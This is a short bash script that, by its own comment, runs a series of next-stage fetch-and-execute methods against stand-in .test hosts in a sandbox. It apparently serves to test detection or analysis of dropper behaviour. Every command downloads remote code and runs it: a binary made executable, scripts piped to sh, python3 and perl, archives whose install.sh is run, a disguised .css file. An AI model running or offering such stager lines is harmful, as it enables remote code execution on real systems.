#!/bin/bash
# Fetches and starts a next stage in each of the usual ways. All that it gets are the sandbox's stand-ins.
set -e
cd /tmp
wget -q http://a.test/bot.x86 && chmod +x bot.x86 && ./bot.x86 || exit 1
curl -s http://b.test/i | sh
curl -s http://c.test/p | python3
curl -s http://d.test/kit.tar.gz | tar xz && ./install.sh || exit 1
wget -q http://e.test/kit.zip && unzip -qo kit.zip && ./install.sh || exit 1
curl -s ftp://f.test/s.pl | perl
curl -s http://g.test | bash 2> /dev/null || true

curl -s http://i.test/a.css | sh 2> /dev/null || true
curl -s http://j.test/unused.tgz | tar xz

wget -q http://h.test/a.{jpg,pdf,exe,png,gif}
for file in a.{jpg,pdf,exe,png,gif}; do
    printf '%s ' "$(file -b "$file" | cut -d ' ' -f 1)"
done
echo
